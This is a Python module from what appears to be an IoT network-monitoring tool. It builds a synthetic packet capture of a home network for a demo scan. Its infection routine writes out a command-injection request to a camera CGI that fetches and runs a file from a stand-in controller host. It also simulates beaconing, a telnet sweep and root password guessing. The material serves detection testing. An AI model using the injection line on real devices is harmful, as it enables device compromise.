"""A synthetic day in a small home, in which a camera is infected. It is only written to a file."""

import random
import re
from pathlib import Path
from socket import inet_aton

from thingwatch.core.atomic import PAGE, OutputKind, atomic_file, refuse_overwrite
from thingwatch.core.source import PathLike
from thingwatch.outputs.synthetic_capture import SyntheticCapture
from thingwatch.scanning.scan import Scan, scan

CAPTURE, REPORT = "synthetic-home.pcap", "report.html"
MORNING = 1_767_254_400  # 2026-01-01 08:00 UTC
HOUR = 3600
DAY = 10 * HOUR
ROUTER, CAMERA, PLUG, SPEAKER, STORAGE, LAPTOP, PRINTER = (
    f"192.168.1.{last}" for last in (1, 23, 31, 40, 50, 64, 77)
)
NAMES = {
    CAMERA: "porch-camera",
    PLUG: "kettle-plug",
    SPEAKER: "kitchen-speaker",
    STORAGE: "family-nas",
    LAPTOP: "laptop",
    PRINTER: "printer",
}
# Outside hosts are in the ranges set aside for documentation and for benchmarks.
CLOUD, CLOCK, CONTROLLER = "198.51.100.20", "192.0.2.123", "203.0.113.9"
ATTACKER = "203.0.113.200"
# A pcap file whose first packet is of that morning, and in which a device calls that cloud.
_DEMO_CAPTURE = OutputKind(
    "the demo's capture",
    rb"\A.{26}%b.*%b"
    % (re.escape((MORNING >> 16).to_bytes(2, "little")), re.escape(inet_aton(CLOUD))),
)


def demo(folder: PathLike = "thingwatch-demo") -> Scan:
    """Write the capture into `folder`. Iterating the result scans it and writes the report."""
    chance = random.Random(0)
    capture = SyntheticCapture(ROUTER, MORNING, chance)
    _ordinary_day(capture, chance)
    _infection(capture, chance)
    path, report = Path(folder) / CAPTURE, Path(folder) / REPORT
    refuse_overwrite(path, (), _DEMO_CAPTURE)
    refuse_overwrite(report, (), PAGE)
    with atomic_file(path) as draft:
        draft.write_bytes(capture.to_pcap())
    return scan(path, report=report)


def _outside(chance: random.Random) -> str:
    return f"198.{chance.choice((18, 19))}.{chance.randrange(256)}.{chance.randrange(1, 255)}"


def _ordinary_day(capture: SyntheticCapture, chance: random.Random) -> None:
    for device, name in NAMES.items():
        capture.join(chance.uniform(0, 5), device, name)
    periods = {CAMERA: 300, PLUG: 120, SPEAKER: 600, STORAGE: 900, PRINTER: 1800}
    for device, period in periods.items():
        for time in range(10 + chance.randrange(period), DAY, period):
            capture.lookup(time, device, "api.maker.example", CLOUD)
            capture.session(time + 0.1, device, CLOUD, 443, (chance.randint(300, 600), -1400))
        for time in range(10 + chance.randrange(600), DAY, 1024):
            capture.datagram(time, device, CLOCK, 123, bytes(48), bytes(48))
    for site in range(400):
        moment, address = chance.uniform(HOUR, 5 * HOUR), _outside(chance)
        capture.lookup(moment, LAPTOP, f"www.site{site}.example", address)
        capture.session(moment + 0.1, LAPTOP, address, 443, (600, *[-1400] * chance.randint(1, 3)))
    for time in range(10, DAY, 240):
        capture.datagram(time, SPEAKER, "239.255.255.250", 1900, bytes(130))
    for port in chance.sample(range(1, 1024), 40):
        capture.attempt(4 * HOUR + port / 100, LAPTOP, PRINTER, port)


def _infection(capture: SyntheticCapture, chance: random.Random) -> None:
    """An exploit, a download, calls, a sweep and guessing. Nothing in it can run."""
    start, ok = 2 * HOUR - 20, "HTTP/1.1 200 OK\r\nContent-Length: {}\r\n\r\n"
    command = f"wget+http://{CONTROLLER}/example;chmod+777+example;./example"
    exploit = f"GET /example.cgi?host=;{command} HTTP/1.1\r\nHost: {CAMERA}\r\n\r\n"
    capture.dialogue(start, ATTACKER, CAMERA, 80, _turns(exploit, ok.format(0)))
    fetch = f"GET /example HTTP/1.1\r\nHost: {CONTROLLER}\r\n\r\n"
    capture.dialogue(start + 1, CAMERA, CONTROLLER, 80, _turns(fetch, ok.format(4) + "\x7fELF"))
    for time in range(2 * HOUR, DAY, 60):
        call = _turns("\0\0\0\1" + "\0" * 20, "\0\0")
        capture.dialogue(time + chance.uniform(0, 20), CAMERA, CONTROLLER, 6667, call)
    for probe in range(1500):
        capture.attempt(3 * HOUR + probe / 5, CAMERA, _outside(chance), 23)
    for guess in range(400):
        password = "x" * chance.randint(4, 10)
        login = _turns(
            "", "login: ", "root\r\n", "Password: ", f"{password}\r\n", "Login incorrect\r\n"
        )
        capture.dialogue(6 * HOUR + guess * 1.5, CAMERA, STORAGE, 23, login)


def _turns(*said: str) -> list[tuple[bool, bytes]]:
    """The client and the server speak in turn."""
    return [(turn % 2 == 0, text.encode()) for turn, text in enumerate(said) if text]
